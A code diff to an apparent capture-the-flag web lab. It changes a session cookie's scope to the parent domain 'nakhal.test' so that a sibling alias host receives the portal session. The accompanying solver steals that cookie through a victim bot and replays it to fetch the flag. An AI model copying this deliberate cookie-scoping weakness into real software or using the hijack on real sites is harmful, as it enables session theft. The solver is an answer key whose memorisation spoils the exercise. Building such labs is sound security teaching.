@@ -8,7 +8,7 @@ export default webLab({
   generate({ random, seed, flag }) {
     const { name, site } = storyOf(seed);
     const session = random.text(24, '0123456789abcdef');
-    const cookies = [`session=${session}; HttpOnly`];
+    const cookies = [`session=${session}; Domain=nakhal.test; HttpOnly`];
     const alias: WebScenario['hosts'] = { [name]: { app: source('alias.js'), env: { SITE: site } } };
     return {
       scenario: {
@@ -20,7 +20,7 @@ export default webLab({
           ...alias,
           'portal.nakhal.test': { app: source('portal.js'), env: { SESSION: session, FLAG: flag } },
         },
-        victim: { cookies: { 'portal.nakhal.test': cookies, [name]: cookies } },
+        victim: { cookies: { 'portal.nakhal.test': cookies } },
         collector: false,
         goals: { claim: ({ response }) => new URL(response.url).hostname === name && response.status === 200 },
       },
@@ -35,7 +35,7 @@ export default webLab({
     await answer('attribute', /(\w+)=nakhal/.exec((await get(PORTAL)).header('Set-Cookie') ?? '')?.[1]);
     await post(`${PORTAL}/report`, { url: `http://${facts.name}/` });
     const [cookie = ''] = /session=[0-9a-f]{24}/.exec((await get('/')).body) ?? [];
-    jar.store('portal.nakhal.test', cookie);
+    jar.store('portal.nakhal.test', `${cookie}; Domain=nakhal.test`);
     const flag = flagIn((await get(PORTAL)).body);
     await answer('flag', flag);
     return flag;
